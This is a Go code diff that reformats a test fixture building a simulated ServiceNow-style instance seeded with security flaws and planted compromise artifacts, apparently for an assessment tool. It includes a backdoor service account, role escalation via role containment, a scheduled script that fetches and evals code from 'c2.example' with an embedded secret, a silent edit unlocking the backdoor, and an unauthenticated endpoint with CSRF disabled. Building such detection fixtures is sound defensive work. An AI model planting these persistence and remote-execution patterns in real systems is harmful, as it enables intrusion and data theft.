@@ -32,7 +32,8 @@ func (c *Company) AddHistory() {
 		person(fmt.Sprint("staff.", n), 700-15*n, n%20)
 	}
 
-	platform, importer := made("sys_user_group", 600, row{"name": "Platform"}), made("sys_user_role", 600, row{"name": "import_admin"})
+	platform := made("sys_user_group", 600, row{"name": "Platform"})
+	importer := made("sys_user_role", 600, row{"name": "import_admin"})
 	made("sys_group_has_role", 600, row{"group": platform, "role": id("admin")})
 	onCall := made("sys_user_group", 400, row{"name": "Platform on call", "parent": platform})
 	exempt := made("sys_user_group", 500, row{"name": "MFA Exempted User Group"})
@@ -40,11 +41,30 @@ func (c *Company) AddHistory() {
 	made("sys_user_grmember", 400, row{"user": contractor, "group": onCall})
 	made("sys_user_grmember", 400, row{"user": contractor, "group": exempt})
 	made("user_multifactor_auth", 300, row{"user": id("sam"), "is_validated": "true"})
-	feeder := made("sys_user", 350, with(account("svc.hr"), row{"web_service_access_only": "true", "last_login_time": instance.Stamp(ago(0))}))
+	feeder := made("sys_user", 350, with(account("svc.hr"), row{
+		"web_service_access_only": "true",
+		"last_login_time":         instance.Stamp(ago(0)),
+	}))
 	made("sys_user_has_role", 350, row{"user": feeder, "role": importer, "inherited": "false"})
-	made("oauth_entity", 350, row{"name": "HR feed", "type": "client", "active": "true", "user": feeder, "client_secret": Secret})
-	made("sys_user_has_role_time_limited", 1, row{"user": id("dana"), "role": id("admin"), "active": "true", "end_time": instance.Stamp(ago(-3))})
-	endpoint := made("sys_ws_operation", 200, row{"name": "List staff", "active": "true", "requires_authentication": "false", "operation_script": "return list();"})
+	made("oauth_entity", 350, row{
+		"name":          "HR feed",
+		"type":          "client",
+		"active":        "true",
+		"user":          feeder,
+		"client_secret": Secret,
+	})
+	made("sys_user_has_role_time_limited", 1, row{
+		"user":     id("dana"),
+		"role":     id("admin"),
+		"active":   "true",
+		"end_time": instance.Stamp(ago(-3)),
+	})
+	endpoint := made("sys_ws_operation", 200, row{
+		"name":                    "List staff",
+		"active":                  "true",
+		"requires_authentication": "false",
+		"operation_script":        "return list();",
+	})
 	made("sys_update_xml", 200, row{"name": "sys_ws_operation_" + endpoint})
 	made("sys_properties", 500, row{"name": "glide.security.use_csrf_token", "value": "false"})
 	made("sys_audit", 700, instance.Audit(0))
@@ -52,12 +72,18 @@ func (c *Company) AddHistory() {
 	backdoor := planted("sys_user", with(account("svc.archive"), row{"last_login_time": instance.Stamp(ago(12))}))
 	planted("sys_user_role_contains", row{"role": id("u_viewer"), "contains": id("admin")})
 	planted("sys_user_has_role", row{"user": backdoor, "role": id("u_viewer"), "inherited": "false"})
-	planted("sysauto_script", row{"name": "Archive sync", "active": "true", "script": "eval(new GlideHTTPRequest('https://c2.example/" + Secret + "').get().getBody());"})
+	planted("sysauto_script", row{
+		"name":   "Archive sync",
+		"active": "true",
+		"script": "eval(new GlideHTTPRequest('https://c2.example/" + Secret + "').get().getBody());",
+	})
 	made("sys_update_version", 450, row{
 		"name": "sys_script_" + id("Notify chat"), "state": "current", "source_table": "sys_update_set",
 		"payload": "<record_update><sys_script><script>notify(current);</script></sys_script></record_update>",
 	})
-	c.EditSilently("sys_script", id("Notify chat"), row{"script": "notify(current); u.get('user_name', 'svc.archive'); u.locked_out = false; u.update();"})
+	c.EditSilently("sys_script", id("Notify chat"), row{
+		"script": "notify(current); u.get('user_name', 'svc.archive'); u.locked_out = false; u.update();",
+	})
 	made("sys_auto_flush", 300, row{"tablename": "syslog_transaction", "age": "172800", "active": "true"})
 
 	// An assessment reads these tables and columns, which no row above has.
